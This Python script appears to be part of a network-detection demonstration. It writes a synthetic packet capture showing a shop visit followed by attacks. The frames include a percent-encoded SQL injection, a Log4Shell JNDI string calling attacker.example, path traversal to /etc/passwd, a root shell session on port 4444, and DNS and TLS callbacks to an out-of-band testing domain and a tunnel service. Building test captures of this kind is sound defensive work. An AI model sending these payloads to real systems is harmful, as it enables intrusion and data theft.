"""usage: demo_capture.py OUT.pcap

Writes the demonstration's capture: a visit to a web shop, and then an attack on it that tries to
hide behind small segments, percent-encoding and gzip. A host then calls home over DNS and TLS.
Last, the shop's server fetches a program, and its database calls the same place.
"""
import gzip
import sys
from pathlib import Path

from packets import (CLIENT, FIN, PSH, SERVER, URG, client_hello, connection, dns_lookup, dns_query,
                     request, response, tcp, write_pcap)

PAGE = response(b"<html><body>Nets, traps and creels</body></html>")
PASSWORDS = gzip.compress(b"root:x:0:0:root:/root:/bin/bash\n" * 8, mtime=0)
PROGRAM = b"\x7fELF\2\1\1" + bytes(9) + b"This stands in for a program.\n" * 100
DATABASE, RESOLVER = "192.0.2.81", "192.0.2.53"
STORE, STORE_NAME = "198.51.100.23", "updates.creel-cdn.example"


def downloads() -> list[bytes]:
    """docs/investigating.md follows these."""
    return [
        *dns_lookup(STORE_NAME, STORE, SERVER, RESOLVER),
        *connection(request("/kworker", "User-Agent: Wget/1.21.3", host=STORE_NAME),
                    response(PROGRAM, "Content-Type: image/png"), client=SERVER, server=STORE),
        *dns_lookup(STORE_NAME, STORE, DATABASE, RESOLVER),
        *connection(client_hello(STORE_NAME), port=443, client=DATABASE, server=STORE),
    ]


def frames() -> list[bytes]:
    return [
        *connection(request("/catalogue?item=creel"), PAGE, client_port=40001),
        tcp((CLIENT, 40002), (SERVER, 443), FIN | PSH | URG),
        *connection(request("/catalogue?item=1%20%55nion%20%53elect%20password"), PAGE,
                    client_port=40003),
        *connection(request("/", "User-Agent: ${jndi:ldap://attacker.example/a}"), PAGE,
                    client_port=40004, mss=5),
        *connection(request("/view?file=..%2f..%2fetc%2fpasswd"),
                    response(PASSWORDS, "Content-Encoding: gzip"), client_port=40005, port=8081),
        *connection(b"id\n", b"uid=0(root) gid=0(root) groups=0(root)\n", client_port=40006,
                    port=4444),
        dns_query("c4f2a1.oastify.com"),
        *connection(client_hello("nets-and-creels.trycloudflare.com"), client_port=40008, port=443,
                    mss=40),
        *connection(request("/fyke-block-test"), PAGE, client_port=40007),
        *downloads(),
    ]


if __name__ == "__main__":
    write_pcap(Path(sys.argv[1] if len(sys.argv) == 2 else sys.exit(__doc__)), frames())
